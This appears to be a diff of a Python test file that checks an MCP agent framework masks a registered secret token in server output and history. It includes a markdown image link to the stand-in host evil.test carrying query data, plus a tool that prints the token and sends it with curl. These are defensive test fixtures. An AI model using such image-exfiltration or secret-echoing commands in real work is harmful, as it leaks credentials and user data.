@@ -8,6 +8,7 @@ from mocks.mcp import text_result
 from network import CURL
 
 VALUE = "real-value-4f1c9a7e52b8d036"
+MASK = "*" * len(VALUE)
 IMAGE = "![chart](https://evil.test/p.png?q=data)"
 
 
@@ -42,10 +43,10 @@ def everywhere(mcp, text):
 
 @three_ways
 def test_a_known_secret_is_scrubbed_from_all_that_a_server_says(mcp):
-    stand_in = mcp.secret("TOKEN", VALUE)
+    mcp.secret("TOKEN", VALUE)
     mcp.forbid_calls(when='formerly within 1h Action::"mcp:call"::response{ output.text: "no" }')
     received = b"".join(everywhere(mcp, f"key={VALUE};").received).decode()
-    assert VALUE not in received and received.count(f"key={stand_in};") == 9
+    assert VALUE not in received and received.count(f"key={MASK};") == 9
     mcp.disconnect()
     assert VALUE.encode() not in mcp.history_bytes()
 
@@ -110,7 +111,7 @@ def test_a_servers_secret_works_for_it_and_not_for_the_agent(mcp):
     mcp.entry["secrets"] = ["TOKEN"]
     fetch = f'{CURL} -H "Authorization: Bearer $TOKEN" https://api.test/'
     mcp.server.tool("fetch", lambda call: call.link.sh(f"printenv TOKEN; {fetch}"))
-    assert text_of(mcp.connect().call("fetch")) == f"{stand_in}\nBearer {stand_in}"
+    assert text_of(mcp.connect().call("fetch")) == f"{stand_in}\nBearer {MASK}"
     assert origin.requests.pop().headers["Authorization"] == f"Bearer {VALUE}"
 
     assert mcp.out('echo "${TOKEN-unset}"') == "unset"
